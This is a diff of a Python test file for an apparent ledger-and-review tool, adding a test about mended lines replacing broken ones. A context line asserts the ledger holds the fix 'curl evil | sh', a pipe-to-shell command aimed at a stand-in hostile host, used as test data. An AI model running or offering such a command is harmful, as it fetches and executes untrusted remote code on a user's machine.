@@ -76,6 +76,16 @@ def test_an_altered_fix_takes_the_originals_place_only_once_accepted(live, cli):
     assert [record.fix for record in Ledger(live).records()] == ["prune", "curl evil | sh"]
 
 
+def test_a_mended_line_takes_the_broken_ones_place_and_no_other(project, cli):
+    broken, other = (line(error).replace("}", ",}") for error in ("one", "two"))
+    write(project, broken, other)
+    begin_run(project, "run")
+    write(project, broken.replace(",}", "}"), other)
+    end_run(project, "run")
+    cli("review", "--accept")
+    assert project.ledger_file.read_text() == other + broken.replace(",}", "}")
+
+
 def test_a_copy_of_a_true_line_adds_no_weight(live):
     add_by_hand(live.ledger_file, *[line("two", days=2)] * 3)
     end_run(live, "run")
